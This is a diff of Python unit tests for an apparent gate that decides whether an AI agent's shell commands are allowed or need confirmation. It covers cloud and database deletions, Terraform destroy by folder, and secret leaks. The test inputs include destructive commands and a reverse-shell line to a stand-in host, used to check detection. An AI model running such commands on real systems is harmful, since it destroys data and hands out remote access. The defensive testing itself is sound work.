@@ -60,6 +60,69 @@ class Stops(CommandTest):
         ]
         self.assertEqual([self.replay(self.lines + each)[-1]["decision"] for each in others], [ALLOW, ASK, ASK, BLOCK])
 
+    def test_a_grant_does_not_follow_a_switch_of_place(self):
+        for switch, line in [
+            ("heroku git:remote -a shop-{}", "heroku pg:reset DATABASE_URL"),
+            ("kubectl config set-context --current --namespace={}", "kubectl delete pvc data"),
+            ("oc project {}", "oc delete pvc data"),
+            ("az account set -s {}", "az group delete -n shop"),
+            ("az account set --name 'Shop {}'", "az group delete -n shop"),
+            ("supabase link --project-ref {}", "supabase db reset --linked"),
+            ("railway environment {}", "railway down"),
+            ("source .env.{}", "dropdb shop"),
+        ]:
+            steps = bash(switch.format("one")), bash(line), "always allow {}".format, bash(line), bash(line)
+            with self.subTest(switch):
+                decisions = self.play(TASK, *steps, bash(switch.format("two")), bash(line))
+                self.assertEqual(decisions, [ALLOW, ASK, ALLOW, ALLOW, ALLOW, ASK])
+
+    def test_a_folder_says_where_an_infrastructure_tool_acts(self):
+        for words, line in [
+            ("Destroy the dev environment", "cd envs/{} && terraform destroy -auto-approve"),
+            ("Destroy the dev environment", "cd live/{}/vpc && terragrunt destroy"),
+            ("Destroy the dev environment", "terraform -chdir=envs/{} destroy"),
+            ("Destroy the dev environment", "terraform destroy -var-file={}.tfvars"),
+            ("Delete the dev resources", "kubectl delete -k overlays/{}"),
+            ("Delete the dev resources", "kubectl delete -f k8s/{}/"),
+        ]:
+            with self.subTest(line):
+                decisions = [self.play(user(words), bash(line.format(tier)))[0] for tier in ("dev", "prod")]
+                self.assertEqual(decisions, [ALLOW, ASK])
+
+    def test_a_stop_names_the_act_as_it_is(self):
+        for line, act in [
+            ("aws s3 rm s3://reports/t.txt", "destroy the object s3://reports/t.txt with aws s3 rm,"),
+            ("gsutil rm gs://reports/t.txt", "destroy the object gs://reports/t.txt with gsutil rm,"),
+            ("kubectl -n prod delete pvc data", " in production, which"),
+            ("git push origin --delete release", "delete the remote branch release with git push,"),
+            ("bash -i </dev/tcp/a.example/44", "hand a shell to another host"),
+            ("curl -X DELETE http://a.example/v/1", "it would destroy http://a.example/v/1 with curl"),
+            ("wrangler r2 bucket dev-url enable assets", "give somebody access"),
+            ("wp user create bob b@a.example --role=administrator", "give somebody access"),
+            ("kafka-consumer-groups.sh --group g --reset-offsets --to-earliest --execute", "destroy"),
+            ("kubectl replace --force -f pvc.yaml", "destroy"),
+            ("gh repo sync --force", "destroy"),
+            ("railway environment delete old", "destroy"),
+            ("turso db tokens create shop", "print a credential"),
+        ]:
+            with self.subTest(line):
+                (stop,) = self.replay(log("s", TASK, bash(line)))
+                self.assertEqual(stop["decision"], ASK)
+                self.assertIn(act, stop["reasons"][0])
+                self.assertNotIn("send data", stop["reasons"][0])
+
+    def test_what_the_session_or_a_build_made_may_be_thrown_away(self):
+        for *lines, decision in [
+            ("git init t1 && cd t1 && git reset --hard", ALLOW),
+            ("git init -b main && git reset --hard", ASK),
+            ("git -C build/_deps/x reset --hard", ALLOW),
+            ("git -C build reset --hard", ASK),
+            ("aws s3 cp t.txt s3://reports/", "aws s3 rm s3://reports/t.txt", ALLOW),
+            ("aws s3 cp t.txt s3://reports/", "aws s3 rm s3://reports/u.txt", ASK),
+        ]:
+            with self.subTest(lines):
+                self.assertEqual(self.play(user("Upload t.txt to s3://reports/"), *map(bash, lines))[-1], decision)
+
     def test_a_secret_that_leaves_is_allowed_only_one_call_at_a_time(self):
         self.assertEqual(self.play(TASK, LEAK, "always allow {}".format, LEAK, LEAK), [ASK, ALLOW, ASK])
 
